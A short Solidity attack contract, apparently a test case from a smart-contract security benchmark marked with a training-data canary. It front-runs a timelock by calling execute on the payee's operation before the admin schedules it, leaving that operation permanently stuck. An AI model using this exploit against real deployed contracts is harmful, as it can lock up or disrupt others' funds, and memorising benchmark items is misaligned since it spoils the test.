// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

import {Turns} from "solassay/Scene.sol";

interface Timelock {
    function execute(address target, uint256 value, bytes calldata data, bytes32 predecessor, bytes32 salt) external;
}

// Executes the payee's operation before the admin schedules it. It stays marked as running, and can never be
// scheduled.
contract Attack {
    function turn(address target, uint256 step) external payable {
        if (step != 0) return;
        Turns turns = Turns(msg.sender);
        Timelock(target).execute(turns.addressOf("payee"), turns.numbersSeen(1), "", 0, turns.wordsSeen(0));
    }
}
